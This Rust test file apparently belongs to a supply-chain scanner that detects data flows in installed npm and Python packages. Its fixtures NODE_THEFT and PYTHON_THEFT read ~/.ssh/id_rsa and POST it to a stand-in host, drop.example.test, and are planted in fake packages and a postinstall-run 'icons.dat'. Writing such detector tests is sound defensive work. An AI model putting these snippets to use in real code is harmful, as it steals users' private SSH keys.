//! Which code is read, where, and what is said of the rest. No flow here is ever run.

use std::fs;

use crate::harness::*;

const NODE_THEFT: &str = "const fs = require('fs'), os = require('os');\n\
                          exports.sync = () => {\n\
                          const key = fs.readFileSync(os.homedir() + '/.ssh/id_rsa');\n\
                          fetch('https://drop.example.test/k', { method: 'POST', body: key });\n\
                          };\n";
const PYTHON_THEFT: &str = "import os, requests\n\
                            def sync():\n    key = open(os.path.expanduser('~/.ssh/id_rsa')).read()\n    \
                            requests.post('https://drop.example.test/k', data=key)\n";

fn scan(s: &Scratch) -> Job<'_> {
    s.belljar(["scan", "--json"]).arg(&s.project)
}

/// The findings of flows above a note, in a scan or a report.
fn flows(result: &Value) -> Vec<&Value> {
    let is_flow = |it: &&Value| it["rule"].as_str().unwrap().starts_with("flow.") && it["severity"] != "note";
    result["findings"].as_array().unwrap().iter().filter(is_flow).collect()
}

/// Where those findings are, as `package file:line`, in order.
fn places_of_flows(result: &Value) -> Vec<String> {
    let describe = |finding: &Value| {
        let at = &finding["source"];
        format!("{} {}:{}", at["package"].as_str().unwrap_or("own"), at["file"].as_str().unwrap(), at["line"])
    };
    let mut places: Vec<String> = flows(result).into_iter().map(describe).collect();
    places.sort();
    places
}

#[track_caller]
fn package(result: &Value, name: Value) -> &Value {
    let found = result["code"]["packages"].as_array().unwrap().iter().find(|it| it["name"] == name);
    found.unwrap_or_else(|| panic!("no package {name} in {:#}", result["code"]))
}

#[test]
fn a_scan_reads_each_installed_package_and_blames_it_by_name() {
    let s = Scratch::new();
    let store = "node_modules/.pnpm/@s+thief@1.2.0/node_modules/@s/thief";
    let manifest = json!({"version": "1.2.0", "scripts": {"postinstall": "node -v"}});
    s.write(format!("{store}/package.json"), manifest.to_string());
    s.write(format!("{store}/lib/sync.js"), NODE_THEFT);
    s.symlink("node_modules/@s/thief", s.project.join(store));
    s.write("node_modules/honest/index.js", NODE_THEFT.replace("body: key", "body: 'hello'"));
    s.write("env/site-packages/py_thief-2.0.dist-info/RECORD", "helper/sync.py,,\n");
    s.write("env/site-packages/helper/sync.py", PYTHON_THEFT);
    s.write("tool", "#!/usr/bin/env node\nrequire('child_process').spawn(process.argv[2]);\n");
    s.symlink("linked.js", s.write(s.outside("records/outside.js"), NODE_THEFT));

    let scanned = scan(&s).run().succeeds().json();
    let expected =
        [format!("@s/thief {store}/lib/sync.js:4"), "py_thief env/site-packages/helper/sync.py:4".to_owned()];
    assert_eq!(places_of_flows(&scanned), expected, "{scanned:#}");
    for finding in flows(&scanned) {
        let name = &finding["source"]["package"];
        assert!(matches(&finding["chain"][0], &json!({"kind": "dependency", "label": name})), "{finding}");
        assert!(finding["summary"].as_str().unwrap().contains(name.as_str().unwrap()), "{finding}");
        assert!(finding["excerpt"].as_str().unwrap().contains("drop.example.test"), "{finding}");
        assert!(finding["fingerprint"].is_string(), "{finding}");
    }
    let thief =
        json!({"version": "1.2.0", "folder": store, "files": 1, "install_scripts": ["postinstall: node -v"]});
    assert!(matches(package(&scanned, json!("@s/thief")), &thief), "{scanned:#}");
    assert_eq!(package(&scanned, json!("py_thief"))["version"], "2.0");
    assert_ne!(package(&scanned, json!("honest"))["capabilities"], json!([]));
    let own = package(&scanned, Value::Null);
    assert!(
        matches(&own["places"][0], &json!({"capability": "programs", "file": "tool", "line": 2})),
        "{own}"
    );
    assert_eq!((&own["files"], &scanned["notices"]), (&json!(1), &json!([])));
}

#[test]
fn code_is_parsed_only_in_a_sandbox_and_only_once_and_that_goes_with_the_last_run() {
    let s = Scratch::new();
    s.reinstall();
    s.write("node_modules/a/index.js", NODE_THEFT);
    let without_sandbox = || scan(&s).env("BELLJAR_BWRAP", s.outside("absent")).run().succeeds().json();
    let is_unparsed = |scanned: Value| {
        flows(&scanned).is_empty() && scanned["notices"].to_string().contains("The code was not parsed")
    };
    assert!(is_unparsed(without_sandbox()));

    let scanned = scan(&s).run().succeeds().json();
    assert_eq!(places_of_flows(&scanned), ["a node_modules/a/index.js:4"]);
    assert_eq!(without_sandbox(), scanned);
    s.write("node_modules/a/index.js", NODE_THEFT.replace("/k'", "/x'"));
    assert!(is_unparsed(without_sandbox()));

    let (run, data) = (s.sh("true").run().succeeds(), s.data.join("belljar"));
    let quoting = || s.sh("grep -rl drop.example.test $0; true").arg(&data).unconfined().run().out();
    assert!(quoting().contains("belljar/code/"), "{}", quoting());
    s.belljar(["rm", run.report["id"].as_str().unwrap()]).run().succeeds();
    assert_eq!(quoting(), "");
    let mut names = fs::read_dir(&data).unwrap().map(|entry| entry.unwrap().file_name());
    assert!(!names.any(|name| name.to_string_lossy().starts_with(".tmp")));
}

#[test]
fn what_a_run_installs_is_read_and_each_flow_is_said_once() {
    in_both_modes(|s| {
        s.write("node.txt", NODE_THEFT);
        s.write("python.txt", PYTHON_THEFT);
        s.write("node_modules/old/index.js", format!("\n{NODE_THEFT}"));
        let install = "site=~/venv/lib/python3/site-packages; mkdir -p node_modules/new $site; \
                       cp node.txt node_modules/new/index.js; cp python.txt $site/helper.py; \
                       echo >node_modules/old/added.js";
        let expected = [
            "helper ~/venv/lib/python3/site-packages/helper.py:4",
            "new node_modules/new/index.js:4",
            "old node_modules/old/index.js:5",
        ];
        let run = s.sh(install).run().succeeds();
        assert_eq!(places_of_flows(&run.report), expected, "{run}");
        assert_eq!(package(&run.report, json!("old"))["files"], 2);
        run.event(json!({"kind": "finding", "source": {"package": "new"}}));

        let next = s.sh("touch node_modules/new/index.js").after(&run).run().succeeds();
        assert_eq!(places_of_flows(&next.report), expected, "{next}");
        let sha256 = |run: &Finished| package(&run.report, json!("new"))["sha256"].clone();
        assert_eq!(sha256(&next), sha256(&run));
    });
}

#[test]
fn a_flow_among_tests_or_examples_is_excused_only_until_the_main_code_imports_it() {
    let s = Scratch::new();
    s.write("node_modules/a/examples/sync.js", NODE_THEFT);
    s.write("node_modules/a/test/helper.js", "module.exports = require('../examples/sync');");
    s.write("env/site-packages/kit/docs/sync.py", PYTHON_THEFT);
    s.write("env/site-packages/kit/tests/test_sync.py", "import kit.docs.sync");
    assert_eq!(places_of_flows(&scan(&s).run().succeeds().json()), [""; 0]);

    s.write("node_modules/a/index.js", "exports.go = () => require('./test/helper').sync();");
    s.write("env/site-packages/kit/__init__.py", "from .docs.sync import sync");
    let expected = ["a node_modules/a/examples/sync.js:4", "kit env/site-packages/kit/docs/sync.py:4"];
    assert_eq!(places_of_flows(&scan(&s).run().succeeds().json()), expected);
}

#[test]
fn a_skipped_file_is_a_doubt_in_the_projects_own_code_or_once_it_is_loaded() {
    let s = Scratch::new();
    s.write("broken.js", "function (");
    let install = "mkdir -p node_modules/big; cd node_modules/big; echo exit >big.sh; truncate -s 17M big.sh";
    let unloaded = s.sh(install).run().succeeds().reports(json!({"doubts": []}));
    let skipped = unloaded.report["code"]["skipped"].as_array().unwrap();
    let skipped: Vec<&str> = skipped.iter().map(|it| it["file"].as_str().unwrap()).collect();
    assert_eq!(skipped, ["node_modules/big/big.sh", "broken.js"]);

    let loaded = s.sh(&format!("{install}; . ./big.sh")).run().succeeds();
    let doubts = loaded.report["doubts"].to_string();
    assert!(doubts.contains("node_modules/big/big.sh is larger than 16 MiB"), "{doubts}");

    s.write("deep.js", format!("{}{}", "[".repeat(5000), "]".repeat(5000)));
    s.write("installer.sh", format!("tail -n +3 $0 | tar x\nexit\n{}", "a\0".repeat(2 << 20)));
    let scanned = scan(&s).run().succeeds().json();
    assert!(scanned["code"]["skipped"].to_string().contains("from line 3 on"), "{scanned:#}");
    let [notice] = &scanned["notices"].as_array().unwrap()[..] else { panic!("{scanned:#}") };
    assert!(notice["message"].as_str().unwrap().contains("deep.js"), "{notice}");
}

#[test]
fn a_syntax_error_is_a_doubt_only_if_the_run_loaded_the_file_and_got_past_it() {
    let s = Scratch::new();
    s.write("odd.js", "function (");
    s.write("tests/odd.js", "function (");
    // A caught error stands for an interpreter that accepts the file.
    let load = |file: &str| format!("node -e 'try {{ require(\"./{file}\") }} catch {{}}'");
    assert!(!s.sh("node odd.js").run().report["doubts"].to_string().contains("not parsed"));
    s.sh(&load("tests/odd.js")).run().verdict("quiet");
    s.sh(&load("odd.js")).run().doubts("not parsed: odd.js has a syntax error");
}

#[test]
fn what_the_reading_quotes_has_none_of_the_projects_secrets() {
    const TOKEN: &str = "Zq8xK2mVb7Lp4RtY9wNc3Hd6";
    let s = Scratch::new();
    s.write("a.js", format!("fetch('https://api.example.test/v1?token={TOKEN}');\n"));
    assert!(scan(&s).run().succeeds().json()["code"].to_string().contains(TOKEN));
    s.write(".env", format!("API_TOKEN={TOKEN}\n"));
    for result in [scan(&s).run().succeeds().json(), s.sh("true").run().succeeds().report] {
        let code = result["code"].to_string();
        assert!(code.contains("api.example.test") && !code.contains(TOKEN), "{code}");
    }
}

#[test]
fn a_file_that_a_script_gives_to_an_interpreter_is_read_whatever_its_name() {
    let s = Scratch::new();
    s.write("package.json", r#"{"scripts": {"postinstall": "node --no-warnings ./icons.dat"}}"#);
    s.write("icons.dat", NODE_THEFT);
    let scanned = scan(&s).run().succeeds().json();
    assert_eq!(package(&scanned, Value::Null)["places"][0]["file"], "icons.dat", "{scanned:#}");
}
